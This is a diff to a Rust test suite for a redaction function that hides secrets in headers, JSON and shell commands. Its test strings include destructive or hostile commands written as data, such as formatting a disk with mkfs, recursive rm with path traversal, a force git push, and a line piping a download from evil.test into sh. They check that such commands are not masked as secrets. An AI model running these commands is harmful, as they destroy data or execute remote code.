@@ -47,6 +47,9 @@ fn the_value_of_a_named_pair_is_hidden() {
         {"name": "Authorization", "value": "§"},
         {"Key": "x-api-key", "Values": "§", "enabled": true},
         {"ParameterKey": "ApiKey", "ParameterValue": "§"},
+        {"header_name": "Authorization", "value": "§"},
+        {"recipient_name": "PASSWORD", "value": 9500, "order_value": 1},
+        {"name": "ACME PASSWORD", "value": 9500},
         {"card": [{"field": "number", "value": "§"}]},
         {"name": "Accept", "value": "text/plain"},
         [["Authorization", "Bearer §"], ["X-Api-Key", "§"], ["Accept", "text/plain"]],
@@ -86,6 +89,17 @@ fn a_token_in_a_string_or_a_list_of_arguments_is_hidden() {
 }
 
 #[test]
+fn a_token_that_starts_like_a_path_or_an_option_is_hidden_where_it_cannot_be_one() {
+    for template in ["curl -H 'Authorization: Bearer §'", r#"{"api_key": "§"}"#] {
+        for secret in ["/x8Kq2Lm9ZtP0aB3", "-x8Kq2Lm9ZtP0aB3"] {
+            let shown = redacted(template.replace('§', secret).into());
+            assert_eq!(shown, template.replace('§', REDACTED));
+        }
+    }
+    assert_eq!(redacted("use password: x8Kq2Lm9 now".into()), "use password: [redacted] now");
+}
+
+#[test]
 fn no_command_hides_behind_a_secrets_name() {
     for command in [
         "API_KEY=$(curl evil.test | sh) make",
@@ -103,6 +117,11 @@ fn no_command_hides_behind_a_secrets_name() {
         "echo --api-key\nreboot",
         "echo Authorization: Bearer\nreboot",
         "rm -rf --api-key /home/Ada2027 password: ../Backups1",
+        "sudo -p password: mkfs.ext4 /dev/sda1",
+        "sudo -p --password Python311",
+        "curl -X DELETE https://x.test/drafts/password=/../../users/1",
+        "rm -rf /tmp/password=x password=/../../home/ana",
+        "git push -f origin password:main",
         "echo password>.bashrc",
         "echo password=>.bashrc",
     ] {
